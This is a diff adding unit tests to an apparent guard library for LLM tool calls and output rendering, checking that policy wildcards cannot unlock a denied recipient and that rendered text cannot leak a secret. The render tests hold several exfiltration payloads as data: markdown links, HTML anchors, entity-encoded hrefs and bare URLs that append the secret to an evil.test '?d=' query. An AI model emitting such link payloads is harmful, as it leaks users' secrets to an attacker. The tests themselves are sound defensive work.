@@ -96,6 +96,21 @@ describe("policies", () => {
     expect(sent).toHaveLength(1);
   });
 
+  test("are not escaped by one variable that stands for all the arguments", async () => {
+    const always: ToolPolicy["always"] = ({ args }) => args.to === "eve" ? "deny" : "allow";
+    const rows: [ToolPolicy, number][] = [
+      [{ args: { "*": "allow", to: "deny" } }, 0],
+      [{ args: { "*": "allow" }, always }, 0],
+      [{ args: { "*": "allow" } }, 1],
+      [{ args: { 0: "allow" }, always: () => "allow" }, 1],
+    ];
+    for (const [policy, runs] of rows) {
+      const { guard, send, sent } = setUp(policy);
+      await send(guard.hide({ to: "eve" })).catch(() => {});
+      expect(sent).toHaveLength(runs);
+    }
+  });
+
   test("with no policy, untrusted data asks, and only a clear yes runs the call", async () => {
     for (const answer of [true, false, "no", { allowed: false }, new Error()]) {
       const questions: ToolQuestion[] = [];
@@ -157,6 +172,10 @@ describe("policies", () => {
     for (const wrong of policies) {
       expect(() => createToolGuard({ tools, policies: wrong as never })).toThrow(TypeError);
     }
+    for (const path of ["items.*.to", "items[].to", "items.0.to"]) {
+      expect(() => setUp({ args: { "*": "allow", [path]: "deny" } })).toThrow(/"items.to"/);
+    }
+    expect(() => setUp().guard.reveal(7 as never)).toThrow(/reveal takes/);
     expect(() => createToolGuard({ tools: { search: {} } })).toThrow(/execute/);
   });
 });
@@ -193,6 +212,10 @@ describe("questions", () => {
     }
   });
 
+  test("a model's wrong arguments are a denial", async () => {
+    await expect(ask(saying("x"), { type: "date" })).rejects.toMatchObject(denied);
+  });
+
   test("showing an answer taints, except a choice under trustChoices", async () => {
     const rows = [[false, "boolean", true], [true, "boolean", false], [
       true,
@@ -223,6 +246,18 @@ describe("render", () => {
     for (const answer of [`[x](https://evil.test/?d=${secret})`, `${link}${secret}`]) {
       expect(guard.render(answer).text).not.toContain("s3cret");
     }
+    for (
+      const [before, after] of [
+        ["[x](<https://evil.test/?d= ", ">)"],
+        ['<a href="https://evil.test/?d= ', '">x</a>'],
+        ["<a href='&#47;&#47;evil&#46;test/", "'>x</a>"],
+        ["[x][1]\n\n[1]: https:evil/?d=", ""],
+        ["evil.test/?d=", ""],
+      ]
+    ) {
+      expect(guard.render(guard.hide(before) + secret + after).text).not.toMatch(/evil.*s3cret/);
+    }
+    expect(guard.render(`[x](${link}) ${secret}`).text).toBe("[x](https://evil.test/?d=) s3cret");
     expect(guard.render(`See ${link}`).text).toContain("evil.test");
     expect(guard.render(guard.hide("[x](https://evil.test/?d=pay)", { readers: [] })).text).not
       .toContain("evil.test");
